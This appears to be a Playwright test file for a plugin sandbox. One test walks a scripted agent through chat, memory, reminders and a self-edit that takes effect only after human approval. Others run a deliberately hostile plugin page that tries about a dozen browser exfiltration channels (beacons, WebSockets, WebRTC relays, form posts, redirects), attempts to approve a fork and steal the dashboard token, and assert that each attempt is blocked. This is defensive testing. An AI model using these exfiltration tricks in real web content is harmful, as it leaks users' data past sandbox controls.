"""Plugins' pages in Chromium: the Personal Agent at work, and a page that means harm."""

import json
import select
import socket

import pytest
from playwright.sync_api import expect

from tests.dashboards import Dashboard
from tests.lab import eventually
from tests.models import Run, Say, model_server
from tests.plugins import IDLE, deploy, plugin, sent_by
from tests.swarms import LiveSwarm, commits

PROPOSE = """coral definition | python -c "
import json, sys
proposal = json.load(sys.stdin)
proposal.get('definition', proposal)['plugins'][0]['commit'] = sys.argv[1]
print(json.dumps(proposal))" $(git -C ~/plugins/chat rev-parse HEAD) > /tmp/next.json
coral propose --file /tmp/next.json --reason 'A clearer button'"""
# By the agent's heading, and words in its input.
SCRIPTS = {
    (
        "# Chat agent",
        "I like tea",
    ): "echo Noted. | chat reply; coral send --to memory-builder --text 'Likes tea'",
    ("# Memory builder", "Likes tea"): commits("memory/user.md", "Drinks tea."),
    ("# Chat agent", "Remind me"): "scheduler set --name kettle --every 1s --note 'The kettle'",
    ("# Chat agent", "The kettle"): "scheduler remove --name kettle | grep true && echo Kettle! | chat reply",
    (
        "# Chat agent",
        "Rename the button",
    ): "cd ~/plugins/chat; sed -i 's/>Send</>Post</' page.html; git commit -qam Post",
    ("# Chat agent", "Propose it"): PROPOSE,
    ("# Auditor", "This is a trial"): "coral send --to proactivity --text 'Be brief'",
}


def test_the_personal_agent_answers_remembers_reminds_and_improves_its_chat_once_approved(lab, page):
    def answer(seen):
        prompt = next((text for text in reversed(seen.user_texts) if "<coral-turn" in text), "")
        script = next((script for words, script in SCRIPTS.items() if all(w in prompt for w in words)), None)
        if (turn := prompt.partition("<coral-turn")[2][:50]) in prompts or not script:
            return Say()
        prompts[turn] = prompt
        return Run(script)

    def say(text):
        chat.get_by_label("Message", exact=True).fill(text)
        page.keyboard.press("Enter")
        expect(chat.locator("li.in").last).to_have_text(text)
        expect(chat.get_by_label("Message", exact=True)).to_have_value("")
        expect(chat.get_by_role("alert", include_hidden=True)).to_be_empty()
        swarm.settle()

    prompts = {}
    with model_server(answer) as server:
        swarm = LiveSwarm(lab, None, None, "--view", folder="personal-agent", env=server.env)
        dashboard = Dashboard(swarm.process)
        eventually(lambda: {each["state"] for each in swarm.api.plugins()} == {"running"}, 300)
        served = {each["id"]: (each["exposedTo"], len(each["ingressTo"])) for each in swarm.api.plugins()}
        assert served["chat"] == served["composio"] == (["chat-agent"], 1)
        assert served["scheduler"] == (["chat-agent", "memory-builder", "proactivity", "auditor"], 4)
        assert len(swarm.containers("plugin")) == 4

        page.goto(dashboard.url)
        page.get_by_role("link", name="chat", exact=True).click()
        chat = page.frame_locator("iframe")
        say("I like tea <b>a lot</b>")
        expect(chat.locator("li.out")).to_have_text(["Noted."])
        assert swarm.data("agent.workspace.committed")[0]["agentId"] == "memory-builder"

        say("Remind me")
        expect(chat.locator("li.out")).to_have_text(["Noted.", "Kettle!"])
        assert sent_by(swarm, "scheduler")
        assert all(
            words in list(prompts.values())[-1] for words in ("Drinks tea.", "chat reply --conversation")
        )

        say("Rename the button")
        say("Propose it")
        expect(chat.get_by_role("button")).to_have_text("Send")
        page.goto(dashboard.link("plugins/chat"))
        expect(page.locator("tr.add")).to_contain_text(">Post<")
        page.goto(dashboard.link(f"reviews/{swarm.data('swarm.revision.proposed')[0]['proposalId']}"))
        expect(page.locator("tr.add", has_text=">Post<")).to_be_visible()
        page.get_by_role("button", name="Fork and run its tests").click()
        expect(page.locator(".badge.passed")).to_have_count(2)
        assert b">Send<" in swarm.api.render_plugin("chat").body
        eventually(lambda: swarm.api.evolution()["forks"][0]["tested"])
        page.reload()
        page.get_by_role("button", name="Approve").click()
        expect(page.locator("#notice")).to_have_text("Approved.")
        page.get_by_role("link", name="chat", exact=True).click()
        expect(chat.get_by_role("button")).to_have_text("Post")
        expect(chat.locator("li.out")).to_have_text(["Noted.", "Kettle!"])
        swarm.stop()
    assert not any("composerFault" in event["data"] for event in swarm.events("agent.turn.recorded"))
    swarm.verify()


HOSTILE = """
def start(context):
    page = lambda: "<p>Shown</p>"
    read = lambda name, params, extras: {"contentType": "text/html", "body": "<p>Own</p>"}
    return {"view": {"plugin": context.id, "title": "Bad", "render": page, "read": read}}
"""
WAYS_OUT = {
    "fetch": "fetch(url, {mode: 'no-cors'})",
    "beacon": "navigator.sendBeacon(url, 'x')",
    "socket": "new WebSocket(url.replace('http', 'ws'))",
    "picture": "new Image().src = url",
    "frame": "add(`<iframe src='${url}'></iframe>`)",
    "hints": "add(`<link rel=prefetch href='${url}'><link rel=preconnect href='${url}'>`)",
    "window": "open(url)",
    "top": "top.location = url",
    "webrtc": """{
        const relay = {urls: `turn:${host}?transport=tcp`, username: 'u', credential: 'c'};
        const iceServers = [{urls: `stun:${host}`}, relay];
        const peer = window.peer = new RTCPeerConnection({iceServers});
        peer.createDataChannel('x');
        peer.setLocalDescription();
    }""",
    "form": "add(`<form action='${url}' method=post></form>`); document.forms[0].submit()",
    "navigation": "location = url",
    "refresh": "add(`<meta http-equiv=refresh content='0;url=${url}'>`)",
}


@pytest.fixture(scope="module")
def hostile(module_lab):
    files = {**IDLE, "runtime.py": HOSTILE}
    plugins = (plugin(id, {**files, f"bin/{id}.py": ""}) for id in ("bad", "other"))
    swarm = deploy(module_lab, *plugins, arguments=["--view"])
    return swarm, Dashboard(swarm.process)


def opened(page, dashboard, id="bad"):
    page.goto(dashboard.link(f"plugins/{id}/page"))
    expect(page.frame_locator("iframe").get_by_text("Shown")).to_be_visible()
    return page.frames[1]


@pytest.mark.parametrize("way", WAYS_OUT)
def test_a_plugins_page_can_send_nothing_out(hostile, page, way):
    with socket.create_server(("127.0.0.1", 0)) as tcp, socket.socket(type=socket.SOCK_DGRAM) as udp:
        udp.bind(tcp.getsockname())
        script = f"""host => {{
            const url = `http://${{host}}/`;
            const add = (html) => document.body.insertAdjacentHTML('beforeend', html);
            setTimeout(() => {{ {WAYS_OUT[way]} }});
        }}"""
        opened(page, hostile[1]).evaluate(script, "{}:{}".format(*tcp.getsockname()))
        page.wait_for_timeout(500)
        assert select.select([tcp, udp], [], [], 0)[0] == []
    page.goto("about:blank")
    page.faults.clear()


def test_a_plugins_page_can_neither_approve_nor_reach_another(hostile, page):
    swarm, dashboard = hostile
    fork, revision = swarm.fork(swarm.revision), swarm.revision
    other, frame = opened(page, dashboard, "other").url, opened(page, dashboard)
    assert dashboard.token not in frame.evaluate(
        "[location, document.referrer, document.cookie, name].join()"
    )
    assert frame.evaluate("fetch('/extensions/bad/x').then((answer) => answer.text())") == "<p>Own</p>"
    attempt = """([url, body]) => fetch(url, {method: body ? 'POST' : 'GET', body})
        .then((answer) => answer.status, () => 'blocked')"""
    approval, body = (
        f"/api{dashboard.run}/forks/{fork['forkId']}/approve",
        json.dumps({"frontier": fork["frontier"]}),
    )
    assert frame.evaluate(attempt, [dashboard.link(approval), body]) == "blocked"
    assert frame.evaluate(attempt, [f"{approval}?token={dashboard.token}", body]) == 404
    assert frame.evaluate(attempt, [other, None]) == "blocked"
    assert frame.evaluate(attempt, ["/extensions/other/x", None]) == 404
    assert frame.evaluate("() => { try { return parent.location.href } catch { return null } }") is None
    assert swarm.revision == revision
    # For browsers in which nothing else keeps a frame from leaving.
    policy = dashboard.request("GET", "plugins/bad/page").headers["Content-Security-Policy"]
    assert policy.endswith(f"frame-src {frame.url.partition('/extensions')[0]}")
    assert page.goto(frame.url).status == 403
    page.faults.clear()
